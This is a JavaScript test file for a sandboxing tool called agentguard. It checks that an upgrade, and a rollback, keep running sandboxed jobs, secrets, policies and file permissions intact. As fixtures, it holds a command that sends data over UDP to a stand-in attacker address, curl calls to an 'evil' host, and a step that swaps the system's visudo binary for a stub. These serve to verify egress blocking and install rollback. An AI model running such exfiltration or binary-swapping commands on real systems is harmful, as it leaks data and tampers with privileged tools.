// An install of the first release, in use, is upgraded by this checkout and then rolled back.
// Only public commands and documented paths are used, since all else may differ between the two.
import t from 'tap';
import { EVIL } from '../testbed/addresses.js';
import { CLI, Host } from '../testbed/host.js';
import { CURL, newValue, setSecret } from '../testbed/inspection.js';
import { buildRelease } from '../testbed/released.js';
import { quote } from '../testbed/shell.js';

const RELEASE = buildRelease('128b0b9a5acc752c500635e9c2bfa1f10dc965ed');
const ROLLBACKS = ['agentguard rollback', '/usr/local/lib/agentguard/rollback'];
const op = { user: 'op' };

const FILES = `mkdir -p project/shared tools reviewed job; echo mine | tee project/file tools/file reviewed/file >job/file
  git init -q project; echo KEY=1 >project/.env; chmod 600 project/.env
  setfacl -m u:stranger:rwx,m::rx,d:u:stranger:r project/shared`;
const OWN_FILES =
  '. project project/{file,.env,shared,.git/config} tools tools/file reviewed reviewed/file job job/file';
const AGENTS_FILES = '{project,tools,reviewed}/made/file {project,job}/late project/after reviewed/after';
const SNAPSHOT = { version: 1, name: 'tools', setup: ['echo prepared >note'] };

const LEAK = `echo leak >/dev/udp/${EVIL.v4}/7000`;
const useKey = (path) => `${CURL} -o /dev/null -H "Authorization: $KEY" https://good.test/${path}`;

/** Tries to get out until the file `go` appears. Then it uses its secret and its workspace, and exits with `code`. */
const longJob = (name, code) => `touch ready; until [ -e go ]; do ${LEAK}; sleep 0.02; done 2>/dev/null
  ${useKey(name)}; curl -s -o /dev/null -w '%{http_code}' http://evil.test; echo late >late; exit ${code}`;

const launch = (host, directory, script, flags = '') =>
  host.asOperator(`cd ${directory}; sandbox-exec ${flags} bash -ec ${quote(script)}`);

/** The keys that the server has been sent since the last call, by path. */
const keysSeen = async (host) =>
  Object.fromEntries((await host.world.requests()).map(({ url, headers }) => [url, headers.authorization]));

const aclsOf = (host) => host.must(`cd /home/op; getfacl ${OWN_FILES}; getfacl -R --skip-base .`);

async function systemOf(host) {
  const { kernel, processes } = await host.snapshot();
  return { kernel, processes, accounts: await host.must('cat /etc/passwd /etc/group') };
}

async function launchLines(host) {
  const text = await host.must('agentguard logs --launches --json');
  return text.split('\n').filter(Boolean).map(JSON.parse);
}

/** Installs the release, and gives it workspaces, secrets, a second profile and a snapshot. */
async function installRelease(host) {
  const keys = { default: newValue(), review: newValue() };
  await host.copyIn(RELEASE, '/opt/released', 'package.json dist templates rollback');
  await host.must('node /opt/released/dist/cli.js install --operator op --allow good.test');
  await host.must(
    'agentguard deny denied.good.test; agentguard profile add review --allow good.test --allow other.test',
  );
  for (const [profile, key] of Object.entries(keys))
    await setSecret(host, 'KEY', key, `--profile ${profile} --host good.test`);
  const make = 'sh -c "mkdir made; echo made >made/file"';
  await host.must(
    `agentguard workspace add project tools; agentguard workspace add --profile review reviewed
    (cd project; sandbox-exec ${make}); (cd tools; sandbox-exec ${make}); (cd reviewed; sandbox-exec --profile review ${make})
    agentguard workspace add --read-only tools
    cd project; sandbox-exec sh -c 'echo remembered >~/note; curl -s http://before.test'`,
    op,
  );
  await host.must('agentguard snapshot create -', { ...op, input: JSON.stringify(SNAPSHOT) });
  return keys;
}

/** Starts an agent and a run. Gives the function that lets them finish, and checks that both went on as they were. */
async function startJobs(host, keys) {
  const runKey = newValue();
  await host.must(LEAK, op);
  if ((await host.world.forbiddenPackets()) === 0) throw new Error('the world does not count packets');
  const options = { timeout: 300_000 };
  const agent = host.asOperator(`cd project; sandbox-exec bash -c ${quote(longJob('agent', 7))}`, options);
  const run = host.asOperator(
    `cd job; agentguard run -d good.test --secret KEY@good.test -- bash -c ${quote(longJob('run', 9))}`,
    { ...options, env: { KEY: runKey } },
  );
  await host.until('test -e project/ready -a -e job/ready', op);
  return async (t) => {
    await host.world.requests();
    await host.must('touch project/go job/go', op);
    t.match(await agent, { code: 7, stdout: /^403$/ }, 'the agent');
    t.match(await run, { code: 9, stdout: /^403$/ }, 'the run');
    t.same(await keysSeen(host), { '/agent': keys.default, '/run': runKey });
    t.equal(await host.world.forbiddenPackets(), 0);
    for (const code of [7, 9]) {
      const { id } = (await launchLines(host)).find(({ command }) => command?.at(-1).endsWith(`exit ${code}`));
      await host.until(`agentguard logs --launches --json | grep '"exit"' | grep -q ${id}`);
      const exits = (await launchLines(host)).filter((line) => line.id === id && line.event === 'exit');
      t.same(
        exits.map((line) => line.code),
        [code],
        'its exit is logged once',
      );
    }
  };
}

async function checkSettings(t, host, keys) {
  await host.world.requests();
  await host.must(
    `sandbox-exec sh -c ${quote(useKey('default'))}; sandbox-exec --profile review sh -c ${quote(useKey('review'))}`,
    op,
  );
  t.same(await keysSeen(host), { '/default': keys.default, '/review': keys.review }, 'the secrets');
  const verdicts = await host.asOperator(
    'for words in denied.good.test other.test "--profile review other.test"; do agentguard explain $words >/dev/null; echo $?; done',
  );
  t.equal(verdicts.stdout, '1\n1\n0\n', 'the policies');
  t.equal((await host.inSandbox('cat ~/note')).stdout, 'remembered\n', "the agent's home");
  t.equal(
    await host.must("cd job; agentguard run --snapshot tools -- sh -c 'cat ~/note'", op),
    'prepared\n',
    'the snapshot',
  );
  t.match(await host.must('agentguard logs --blocked', op), 'before.test', 'the decision log');
  t.match(await host.must('agentguard logs --launches', op), 'remembered', 'the launch log');
  t.match(await host.run('agentguard verify'), { code: 0 });
}

async function checkWorkspaces(t, host) {
  const edit = 'echo more >>made/file; echo more >>file; echo after >after';
  t.match(await launch(host, 'project', edit), { code: 0 });
  t.match(await launch(host, 'reviewed', edit, '--profile review'), { code: 0 });
  t.match(await launch(host, 'tools', 'cat file made/file; touch after'), { code: 1, stdout: 'mine\nmade\n' });
  t.match(await launch(host, 'project', 'cat ../reviewed/file'), { code: 1 }, "another profile's stays hidden");
}

for (const rollback of ROLLBACKS) {
  await t.test(`an upgrade, and then ${rollback}`, async (t) => {
    const host = await Host.for(t);
    await host.must(FILES, op);
    const [acls, system] = [await aclsOf(host), await systemOf(host)];
    const keys = await installRelease(host);
    const finishJobs = await startJobs(host, keys);

    await host.must(`${CLI} install`);
    await t.test('what was running goes on', finishJobs);
    await t.test('new launches work in the released workspaces', (t) => checkWorkspaces(t, host));
    await t.test('the settings stay', (t) => checkSettings(t, host, keys));

    await t.test('the rollback loses nothing, and leaves nothing running', async (t) => {
      await host.background("cd project; sandbox-exec sh -c 'touch sleeping; sleep 600'", op);
      await host.until('test -e project/sleeping', op);
      await host.must(rollback);
      await host.until('! pgrep -u op');
      t.equal(await aclsOf(host), acls);
      t.equal(
        await host.must("find /home/op ! '(' -user op -group op ')'"),
        '',
        "the agent's files are the operator's",
      );
      t.equal(await host.must(`cat ${AGENTS_FILES}`, op), 'made\nmore\nmade\nmade\nmore\nlate\nlate\nafter\nafter\n');
      t.same(await systemOf(host), system);
    });

    await t.test('the next install takes up what was kept', async (t) => {
      await host.must(`${CLI} install --operator op; agentguard profile add review`);
      await checkSettings(t, host, keys);
    });
  });
}

await t.test('an upgrade that fails at its last step leaves the release working', async (t) => {
  const host = await Host.for(t);
  await host.must(FILES, op);
  const keys = await installRelease(host);
  const finishJobs = await startJobs(host, keys);
  const program = () =>
    host.must('find /usr/local/lib/agentguard /usr/local/bin/sandbox-exec -type f -exec sha1sum {} + | sort');
  const before = await program();

  // The sudoers entry is installed last, and a new operator changes it.
  await host.must('mv /usr/sbin/visudo /usr/sbin/visudo.real; cat >/usr/sbin/visudo; chmod 755 /usr/sbin/visudo', {
    input: '#!/bin/sh\nfor last; do :; done\n! grep -qs -- stranger "$last" && exec /usr/sbin/visudo.real "$@"',
  });
  t.match(await host.run(`${CLI} install --operator stranger`), { code: 1, stderr: /visudo.*has been undone/s });
  t.equal(await program(), before, 'the installed program is the earlier one');
  await t.test('what was running goes on', finishJobs);
  await t.test('new launches work', (t) => checkWorkspaces(t, host));
  await t.test('the settings stay', (t) => checkSettings(t, host, keys));
});
